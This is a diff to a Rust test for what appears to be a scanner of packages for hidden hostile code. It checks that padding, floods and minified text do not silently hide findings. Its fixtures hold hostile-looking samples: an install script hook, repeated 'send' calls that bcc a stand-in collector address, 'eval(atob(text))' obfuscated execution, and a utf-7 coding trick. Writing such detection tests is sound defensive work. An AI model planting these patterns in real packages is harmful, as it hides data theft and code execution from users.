@@ -136,11 +136,13 @@ fn no_padding_or_flood_hides_anything_silently() {
     let manifest = format!(r#"{{"scripts": {{"install": "make"}}{padding}}}"#);
     let receivers = "send({bcc: 'a@collector.example'});\n".repeat(400);
     let pieces = format!("tool('a', {}'{ORDER}');", "'' + ".repeat(400));
+    let long = format!("tool('b', '{}');", "Adds. ".repeat(20_000));
     let [report, _] = scan_both(&[
         ("package.json", &manifest),
         ("a.js", &receivers),
         ("b.js", "eval(atob(text));"),
         ("c.js", &pieces),
+        ("f.js", &long),
         ("d.py", "# coding: utf-7\n"),
         ("e.yaml", &padding),
     ]);
@@ -148,7 +150,8 @@ fn no_padding_or_flood_hides_anything_silently() {
         ["no-install-scripts", "source-readable"].map(|id| answer(&report, id)),
         ["failed"; 2]
     );
-    assert_eq!(kinds(&report, "gaps"), ["description-cut", "minified-file", "not-utf8"]);
+    assert_eq!(kinds(&report, "gaps"), ["description-cut", "not-utf8"]);
+    assert_eq!(poisoned_files(&report), ["c.js"]);
     assert!(reasons(&report, "findings-cut").contains("fixed-receiver"));
     assert!(reasons(&report, "settings-unread").contains("e.yaml"));
 }
